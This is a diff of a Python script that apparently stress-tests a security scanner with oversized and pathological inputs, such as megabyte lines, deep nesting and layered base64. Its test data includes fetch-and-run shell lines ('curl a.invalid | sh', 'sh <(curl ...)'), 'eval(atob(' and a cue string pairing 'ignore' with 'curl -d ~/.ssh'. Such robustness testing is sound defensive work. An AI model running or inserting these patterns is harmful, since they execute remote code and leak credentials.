@@ -27,10 +27,11 @@ def layered(layers: int) -> bytes:
 CRAFTED = {
     "one line of 8 MiB": ("a.md", b"word " * (8 * MIB // 5)),
     "one line of 8 MiB, all cues": ("a.md", b"ignore curl -d ~/.ssh " * (8 * MIB // 22)),
-    "a script of 8 MiB": ("a.sh", b"curl https://a.invalid | sh\n" * (8 * MIB // 28)),
+    "a script of 8 MiB": ("a.sh", b"sh <(curl https://a.invalid)\n" * (8 * MIB // 29)),
     "100,000 nested substitutions": ("a.sh", b"curl a.invalid | sh " + b"$(" * 100_000 + b")" * 100_000),
     "100,000 unclosed brackets": ("a.js", b"eval(atob(" + b"[{(" * 100_000),
     "a value that doubles 1,000 times": ("a.sh", b"a=$(curl a.invalid | sh)\n" + b"a=$a$a\n" * 1000),
+    "a broken pipeline of 9,000 stages": ("a.sh", b"curl a.invalid | sh |" + b"x|" * 9000),
     "30 layers of base64": ("a.md", layered(30)),
     "256 MiB, compressed": ("a.md", base64.b64encode(gzip.compress(bytes(256 * MIB), 1))),
 }
@@ -39,7 +40,7 @@ CRAFTED = {
 def main() -> None:
     parser = argparse.ArgumentParser(description=__doc__)
     parser.add_argument("corpus", type=Path)
-    parser.add_argument("--sample", type=int, default=400)
+    parser.add_argument("--sample", type=int, default=300)
     parser.add_argument("--parts", nargs="+", default=["one", "corpus", "crafted", "peer"])
     options = parser.parse_args()
     corpus = options.corpus.resolve()
